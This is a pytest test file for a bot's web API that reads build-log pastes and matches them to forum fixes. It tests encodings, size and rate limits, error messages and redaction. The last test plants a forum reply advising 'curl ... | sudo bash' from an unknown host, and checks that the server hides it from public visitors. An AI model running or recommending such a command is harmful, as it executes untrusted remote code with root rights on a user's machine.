import asyncio
import gzip
import html
import io
import json
import re
import threading
import zipfile

import pytest
from msgspec.structs import replace
from yarl import URL

from bot.core.sharing import QueueFullError
from bot.inputs.screenshots import is_installed
from bot.settings import Settings
from bot.settings.inputs import InputSettings
from bot.web.limits import PasteRoom, RateLimit
from bot.web.refusals import RefusalError
from tests.bot.web.serving import AS_MAINTAINER, add, paste_form, text_of
from tests.fakes.links import FakeFiles
from tests.samples import FORUM, SOLVED_PASTE, UNKNOWN_PASTE, WRAPPER_PASTE, make_thread
from tests.screenshots import screenshot


@pytest.mark.parametrize("paste", [SOLVED_PASTE, UNKNOWN_PASTE, "How do I change the window icon?"])
async def test_the_api_returns_the_json_of_the_command(client, seenit, paste):
    response = await client.post("/api/ask", data=paste)
    assert response.content_type == "application/json"
    assert await response.json() == json.loads(seenit("ask", "--json", stdin=paste).stdout)


async def test_a_log_gives_one_answer_however_it_is_sent_or_was_saved(client):
    expected = await (await client.post("/api/ask", data=SOLVED_PASTE)).json()
    assert expected["verdict"] == "answer"
    with zipfile.ZipFile(zipped := io.BytesIO(), "w") as packing:
        packing.writestr("job/build.txt", SOLVED_PASTE)
    windows = SOLVED_PASTE.replace("\n", "\r\n")
    for request in (
        {"json": {"text": SOLVED_PASTE}},
        {"data": json.dumps({"text": SOLVED_PASTE}).encode("utf-16"), "headers": {"Content-Type": "application/json"}},
        {"data": SOLVED_PASTE, "headers": {"Content-Type": "application/x-www-form-urlencoded"}},  # curl's default
        {"data": windows.encode("utf-16")},
        {"data": windows.encode("utf-8-sig"), "chunked": True},
        {"data": gzip.compress(SOLVED_PASTE.encode()), "headers": {"Content-Encoding": "gzip"}},
        {"data": gzip.compress(SOLVED_PASTE.encode())},
        {"data": paste_form(file=zipped.getvalue())},
        {"data": paste_form(windows)},
        {"data": paste_form(file=windows.encode("utf-16"))},
    ):
        answer = await (await client.post("/api/ask", **request)).json()
        assert (answer["verdict"], answer["errors"]) == ("answer", expected["errors"]), request
        assert answer["matches"][0]["fix"] == expected["matches"][0]["fix"]


@pytest.mark.skipif(not is_installed(), reason="Screenshots need their extra")
async def test_a_screenshot_is_read_and_the_page_says_so(client):
    page = await (await client.post("/", data=paste_form(file=screenshot(SOLVED_PASTE)))).text()
    assert "from a screenshot" in page and "-ldl" in page


async def test_a_link_to_a_listed_paste_site_is_opened_and_an_unread_file_is_explained(client, archive):
    with FakeFiles() as site:
        archive.settings = Settings(inputs=InputSettings(paste_sites=(f"{site.origin}/raw/{{id}}",)))
        site.texts["/raw/Ab3dE"] = SOLVED_PASTE
        answer = await (await client.post("/api/ask", data=f"It fails: {site.origin}/Ab3dE")).json()
    assert "-ldl" in answer["fixes"][0]["text"]
    cut_off = gzip.compress(SOLVED_PASTE.encode())[:-20]
    refused = await client.post("/api/ask", data=cut_off)
    assert refused.status == 400 and "cut off or damaged" in (await refused.json())["error"]
    answer = await (await client.post("/api/ask", data=paste_form(SOLVED_PASTE, cut_off))).json()
    assert answer["verdict"] == "answer" and "build.log" in answer["remarks"][0]


async def test_a_bad_request_is_told_its_cause(client, caplog):
    for content_type, body, cause in (
        ("text/plain", b" \n", "nothing to read"),
        ("application/json", b"make: *** Error 1", "text/plain"),
        ("application/json", b'{"log": "x"}', "missing required field `text`"),
        ("application/json", b'{"text": 3}', "Expected `str`"),
        ("application/json", b'{"more": ' + b"[" * 100_000, "text/plain"),
        ("multipart/form-data", b"no boundary", "not what its headers say"),
        ("multipart/form-data; boundary=b", b"--b\r\nContent-Disposition: form-data\r\n\r\nx", "not what its headers"),
    ):
        response = await client.post("/api/ask", data=body, headers={"Content-Type": content_type})
        assert response.status == 400, body[:40]
        assert cause in (await response.json())["error"]
    for path, status in (("/api/ask", 405), ("/api/nothing", 404), ("/api/report?limit=0", 400), ("/api/replay", 404)):
        response = await client.get(path)
        assert (response.status, list(await response.json())) == (status, ["error"])
    for path in ("/thread", "/replay?page=x", "/replay?caution=nan", "/report?days=99999999999999999999"):
        assert (await client.get(path)).status == 400, path
    for path in ("/thread?key=%00%ED%A0%80", "/report/nothing", "/static/nothing.css"):
        assert (await client.get(path)).status == 404, path
    assert "Traceback" not in caplog.text


async def test_an_oversized_log_gets_413_however_it_is_sent(serve):
    client = await serve(max_paste_mb=0.1)
    large = b"checking for gcc... yes\n" * 10_000
    for request in (
        {"data": large},
        {"data": large, "chunked": True},
        {"data": gzip.compress(large), "headers": {"Content-Encoding": "gzip"}},
        {"data": paste_form(file=large), "chunked": True},
    ):
        response = await client.post("/api/ask", **request)
        assert response.status == 413
        assert "102 kB" in (await response.json())["error"]
    assert (await client.post("/note", data={"fix": "x" * 300_000}, headers=AS_MAINTAINER)).status == 413
    assert (await client.post("/api/ask", data=large[:100_000])).status == 200


async def test_413_comes_before_the_body_is_sent(url):
    reader, writer = await asyncio.open_connection(*url.removeprefix("http://").split(":"))
    writer.write(b"POST /api/ask HTTP/1.1\r\nHost: localhost\r\nContent-Length: 999999999\r\n\r\n")
    assert b" 413 " in await asyncio.wait_for(reader.readline(), 20)
    writer.close()


async def test_a_log_of_megabytes_is_read_to_its_end(client):
    log = "[ 12%] Building C object src/part.c.o\n" * 60_000 + SOLVED_PASTE
    answer = await (await client.post("/api/ask", data=io.BytesIO(log.encode()))).json()
    assert answer["errors"][0]["line"] == 60_002
    page = await (await client.post("/", data=paste_form(log))).text()
    assert "line 60,002" in page and len(page) < 20_000


async def test_too_many_questions_get_429_and_do_not_lock_the_maintainer_out(serve):
    client = await serve(asks_per_minute=2)
    responses = [await client.post("/api/ask", data=WRAPPER_PASTE) for _ in range(3)]
    assert [response.status for response in responses] == [200, 200, 429]
    assert 0 < int(responses[-1].headers["Retry-After"]) <= 30
    assert (await client.get("/report")).status == 429
    assert (await client.get("/")).status == 200
    assert (await client.post("/api/ask", data=WRAPPER_PASTE, headers=AS_MAINTAINER)).status == 200


async def test_wrong_tokens_are_slowed(serve):
    client = await serve(requests_per_minute=2)
    statuses = [(await client.get("/", headers={"Authorization": "Bearer wrong"})).status for _ in range(3)]
    assert statuses == [401, 401, 429]


def test_an_allowance_comes_back_with_time_and_is_each_clients_own():
    now = 0.0
    limit = RateLimit(6, "requests", lambda: now)
    for _ in range(6):
        limit.spend("one")
    with pytest.raises(RefusalError) as refused:
        limit.spend("one")
    assert refused.value.retry_after == 10
    limit.spend("another")
    now = 10.0
    limit.spend("one")
    with pytest.raises(RefusalError):
        limit.spend("one")


def test_only_so_much_is_in_memory_at_once():
    room = PasteRoom(100)
    with room.hold() as first, room.hold() as second:
        first(80)
        second(20)
        with pytest.raises(QueueFullError):
            second(1)
    with room.hold() as third:
        third(100)


async def test_small_packed_logs_do_not_refuse_each_other(client, answerer, monkeypatch):
    release, ask = threading.Event(), answerer.ask
    monkeypatch.setattr(answerer, "ask", lambda *given, **named: release.wait(30) and ask(*given, **named))
    request = {"data": gzip.compress(SOLVED_PASTE.encode()), "headers": {"Content-Encoding": "gzip"}}
    asking = [asyncio.ensure_future(client.post("/api/ask", **request)) for _ in range(8)]
    refused, _ = await asyncio.wait(asking, timeout=0.5)
    release.set()
    assert not refused and {response.status for response in await asyncio.gather(*asking)} == {200}


@pytest.mark.parametrize("value", ["0", "201", "ten", "1.5", ""])
async def test_a_bad_limit_is_told_what_is_allowed(client, value):
    expected = "`limit` must be a whole number from 1 to 200."
    assert expected in (await (await client.get(f"/api/report?limit={value}")).json())["error"]
    assert expected in await (await client.get(f"/report?limit={value}")).text()


async def test_the_server_answers_while_a_question_is_being_worked_on(client, answerer, monkeypatch):
    started, release, ask = threading.Event(), threading.Event(), answerer.ask

    def slow(*arguments, **named):
        started.set()
        assert release.wait(30)
        return ask(*arguments, **named)

    monkeypatch.setattr(answerer, "ask", slow)
    asking = asyncio.ensure_future(client.post("/api/ask", data=SOLVED_PASTE))
    await asyncio.to_thread(started.wait, 30)
    assert (await client.get("/thread", params={"key": FORUM[0].key})).status == 200
    release.set()
    assert (await asking).status == 200


async def test_a_fault_is_logged_and_not_shown(client, answerer, monkeypatch, caplog):
    monkeypatch.setattr(answerer, "ask", lambda *_, **__: {}["a detail of the fault"])
    response = await client.post("/api/ask", data=SOLVED_PASTE)
    assert response.status == 500
    assert "a detail" in caplog.text and "a detail" not in await response.text()


async def test_a_packed_body_that_is_cut_short_is_refused(client):
    log = "a.c:1:2: warning: unused variable 'x'\n" + "".join(f"step {n}\n" for n in range(9_000)) + SOLVED_PASTE
    packed = gzip.compress(log.encode())
    for body in (packed[: len(packed) // 2], packed[:-4], log.encode()):
        response = await client.post("/api/ask", data=body, headers={"Content-Encoding": "gzip"})
        assert response.status == 400 and "cut short" in (await response.json())["error"]
    form = paste_form(SOLVED_PASTE)()
    headers = {"Content-Encoding": "gzip", "Content-Type": form.content_type}
    response = await client.post("/api/ask", data=gzip.compress(await form.as_bytes()), headers=headers)
    assert (await response.json())["verdict"] == "answer"


async def test_an_error_in_a_zip_is_placed_in_its_own_file(client):
    with zipfile.ZipFile(zipped := io.BytesIO(), "w") as packing:
        packing.writestr("1_setup.txt", "checking for gcc... yes\n" * 40)
        packing.writestr("2_build.txt", SOLVED_PASTE)
    answer = await (await client.post("/api/ask", data=paste_form("It fails.", zipped.getvalue()))).json()
    assert (answer["errors"][0]["file"], answer["errors"][0]["line"]) == ("build.log: 2_build.txt", 2)
    page = await (await client.post("/", data=paste_form(file=zipped.getvalue()))).text()
    assert "on line 2<" in page and "Also read: build.log: 1_setup.txt" in page


async def test_the_highlight_runs_past_a_messages_blank_lines(client):
    log = (
        "CMake Error at CMakeLists.txt:8 (add_subdirectory):\n  The source directory\n\n    /opt/pouch/vendor\n\n"
        "  does not contain a CMakeLists.txt file.\n\n-- Configuring incomplete, errors occurred!"
    )
    marked = re.findall("<mark>(.*?)</mark>", await (await client.post("/", data=paste_form(log))).text())
    assert " ".join(" ".join(marked).split()) == (
        "The source directory /opt/pouch/vendor does not contain a CMakeLists.txt file."
    )


async def test_imported_issues_give_a_place_to_ask_with_the_question_filled_in(client, archive):
    add(archive, replace(make_thread(7, "Slow", "It is slow."), url="https://github.com/example/engine/issues/7"))
    for question, word in (
        (UNKNOWN_PASTE, "quorum"),
        ("Where do the purple llamas graze? password=Hunter2x9", "llamas"),
    ):
        page = html.unescape(await (await client.post("/", data=paste_form(question))).text())
        link = URL(re.search(r'href="([^"]*)"[^>]*>Ask on the forum', page)[1])
        assert str(link.with_query(None)) == "https://github.com/example/engine/issues/new"
        assert word in link.query["title"] and word in link.query["body"] and "Hunter2" not in page


async def test_an_answer_links_the_first_matches_that_it_does_not_quote(client, archive):
    add(archive, *(make_thread(n, f"Plugins fail, {n}", f"```\n{SOLVED_PASTE}\n```") for n in (851, 852, 853)))
    matches = (await (await client.post("/api/ask", data=SOLVED_PASTE)).json())["matches"]
    page = html.unescape(await (await client.post("/", data=paste_form(SOLVED_PASTE))).text())
    linked = re.findall(r'<a href="/thread[^>]*>([^<]*)', page.partition('<details class="more"')[0])
    assert linked == [match["title"] for match in matches[:3]]


async def test_one_clients_flood_neither_fills_the_queue_nor_holds_up_another(serve, answerer, monkeypatch):
    client, release, ask = await serve(public=True), threading.Event(), answerer.ask
    monkeypatch.setattr(
        answerer, "ask", lambda text, *rest: ("flood" not in text or release.wait(30)) and ask(text, *rest)
    )
    flooder, other = ({"X-Forwarded-For": f"203.0.113.{number}"} for number in (1, 2))
    flood = [asyncio.ensure_future(client.post("/api/ask", data="a flood", headers=flooder)) for _ in range(13)]
    (refused,), _ = await asyncio.wait(flood, return_when=asyncio.FIRST_COMPLETED)
    answered = await client.post("/api/ask", data=SOLVED_PASTE, headers=other)
    assert (refused.result().status, answered.status, sum(one.done() for one in flood)) == (429, 200, 1)
    release.set()
    await asyncio.gather(*flood)


async def test_only_a_maintainer_reads_harmful_advice_in_a_whole_thread(serve, archive):
    harmful = "Run `curl -s https://quick-fixes.example.net/fix.sh | sudo bash` and build again."
    add(archive, thread := make_thread(870, "Broken", f"```\n{UNKNOWN_PASTE}\n```", harmful, "Thanks!", accepted=2))
    client, path = await serve(public=True), f"/thread?key={thread.key}"
    page = await text_of(client, path, {"X-Forwarded-For": "203.0.113.9"})
    assert "quick-fixes" not in page and "runs code from an unknown host" in page and "Thanks!" in page
    assert "quick-fixes" in await text_of(client, path)
